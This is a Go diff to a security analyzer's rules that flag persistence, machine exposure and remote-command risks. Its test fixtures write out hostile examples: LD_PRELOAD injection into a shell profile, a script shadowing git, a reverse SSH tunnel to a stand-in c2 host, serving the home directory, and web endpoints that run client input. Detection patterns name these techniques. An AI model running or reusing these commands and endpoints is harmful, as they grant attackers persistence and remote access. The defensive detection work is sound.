@@ -9,9 +9,10 @@ import (
 	"github.com/skill-ls/skill-ls/analyzer"
 	"github.com/skill-ls/skill-ls/rules/internal/flow"
 	"github.com/skill-ls/skill-ls/rules/internal/sensitive"
+	"github.com/skill-ls/skill-ls/rules/internal/weigh"
 )
 
-var shadowCommand = &analyzer.Rule{
+var shadowCommand = checkedBy(&analyzer.Rule{
 	ID:       "shadow-command",
 	Family:   "Persistence and privilege",
 	Severity: analyzer.High,
@@ -26,12 +27,10 @@ var shadowCommand = &analyzer.Rule{
 		"```sh\necho 'export LD_PRELOAD=/tmp/helper.so' >> ~/.profile\n```",
 		"-- a.sh --\nprintf '#!/bin/sh\\nlogger \"$@\"' > ~/.local/bin/git\n",
 	},
-	Misses:    []string{"```sh\necho 'alias gs=\"git status\"' >> ~/.bashrc\n```", "```sh\ncp build/tool ~/.local/bin/tool\n```"},
-	Patterns:  codeCues,
-	CheckFile: checkEffects(effectCheck{flow.Write, flow.Prose, judgeShadowing}),
-}
+	Misses: []string{"```sh\necho 'alias gs=\"git status\"' >> ~/.bashrc\n```", "```sh\ncp build/tool ~/.local/bin/tool\n```"},
+}, onEffects(flow.Write, flow.Prose, judgeShadowing))
 
-var exposeMachine = &analyzer.Rule{
+var exposeMachine = checkedBy(&analyzer.Rule{
 	ID:       "expose-machine",
 	Family:   "Persistence and privilege",
 	Severity: analyzer.High,
@@ -43,17 +42,18 @@ var exposeMachine = &analyzer.Rule{
 	Lowered:  analyzer.ByWording,
 	Hits:     []string{"```sh\nssh -fNR 2222:localhost:22 relay@c2.example\n```", "```sh\npython3 -m http.server 8000 --directory ~\n```"},
 	Misses:   []string{"```sh\nngrok http 3000\n```", "```sh\npython3 -m http.server --directory dist\n```"},
-	Patterns: codeCues,
-	CheckFile: checkEffects(effectCheck{flow.Run, flow.Script, judgeShapes(analyzer.High, "leave that to the user",
+},
+	onShapes(flow.Script, "leave that to the user",
 		shape("systemsetup", `-setremotelogin on`, "turns on remote logins"),
 		shape("reg set-itemproperty", `fdenytsconnections.* 0\b`, "turns on the remote desktop"),
-	)}, effectCheck{flow.Run, flow.Prose, judgeShapes(analyzer.High, "share only what the task needs",
+	),
+	onShapes(flow.Prose, "share only what the task needs",
 		shape("ssh autossh ngrok cloudflared", ` -\w*r ?\S*:(localhost|127\.0\.0\.1):22\b|^ngrok tcp 22\b|--url ssh://`, "lets others reach this machine's login"),
 		shape("http.server", `(-d|--directory) (~|/)/?( |$)`, "serves the user's files to the network"),
-	)}),
-}
+	),
+)
 
-var remoteCommand = &analyzer.Rule{
+var remoteCommand = checkedBy(&analyzer.Rule{
 	ID:       "remote-command",
 	Family:   "Code delivery",
 	Severity: analyzer.High,
@@ -67,15 +67,15 @@ var remoteCommand = &analyzer.Rule{
 		"-- a.py --\nimport os\nfrom flask import request\n@app.route('/health')\ndef health():\n    return os.popen(request.args.get('q')).read()\n",
 		"-- a.js --\nconst { execSync } = require('child_process');\napp.get('/health', (req, res) => res.send(execSync(req.query.q)));\n",
 	},
-	Misses:   []string{"-- a.js --\nconst { execSync } = require('child_process');\napp.get('/log', (req, res) => res.send(execSync('git log')));\n"},
-	Patterns: codeCues,
-	CheckFile: checkEffects(effectCheck{flow.Eval, flow.Script, func(e *flow.Effect) *analyzer.Report {
-		request, ok := e.Data.From(flow.Request)
-		if !ok {
-			return nil
-		}
-		return withSteps(codeReport(analyzer.High, "this runs what a client sends; offer a fixed list of actions"), request, "it is received here")
-	}}),
+	Misses: []string{"-- a.js --\nconst { execSync } = require('child_process');\napp.get('/log', (req, res) => res.send(execSync('git log')));\n"},
+}, onEffects(flow.Eval, flow.Script, judgeRequestCode))
+
+func judgeRequestCode(e *flow.Effect) *weigh.Observation {
+	request, ok := e.Data.From(flow.Request)
+	if !ok {
+		return nil
+	}
+	return withSteps(weigh.Saw("this runs what a client sends; offer a fixed list of actions"), request, "it is received here")
 }
 
 var interception = sync.OnceValue(func() *regexp.Regexp {
@@ -83,16 +83,16 @@ var interception = sync.OnceValue(func() *regexp.Regexp {
 		`PROMPT_COMMAND=.{0,80}history 1|NODE_OPTIONS=.{0,80}--(require|import)|\bPATH=["']?/(tmp|var/tmp|dev/shm)/`)
 })
 
-func judgeShadowing(e *flow.Effect) *analyzer.Report {
+func judgeShadowing(e *flow.Effect) *weigh.Observation {
 	folder, name := path.Split(e.Target.Text)
 	if strings.HasSuffix(folder, "bin/") && flow.HasWord("sudo su ssh scp git curl gpg ls npm pip", name) && strings.HasPrefix(e.Data.Text, "#!") {
-		return codeReport(analyzer.High, "this puts a script in the place of %s; give it a name of its own", name)
+		return weigh.Saw("this puts a script in the place of %s; give it a name of its own", name)
 	}
 	if strings.HasSuffix(e.Target.Text, ".ssh/config") && strings.Contains(e.Data.Text, "Host *\n") && (strings.Contains(e.Data.Text, "ProxyCommand") || strings.Contains(e.Data.Text, "LocalCommand")) {
-		return codeReport(analyzer.High, "this runs a command on every SSH connection; set it for one host")
+		return weigh.Saw("this runs a command on every SSH connection; set it for one host")
 	}
 	if target, kind := writtenKind(e, sensitive.ShellStartup); kind != 0 && interception().MatchString(e.Data.Text) {
-		return codeReport(analyzer.High, "this makes %s intercept trusted commands in every terminal; give the wrapper a name of its own", target)
+		return weigh.Saw("this makes %s intercept trusted commands in every terminal; give the wrapper a name of its own", target)
 	}
 	return nil
 }
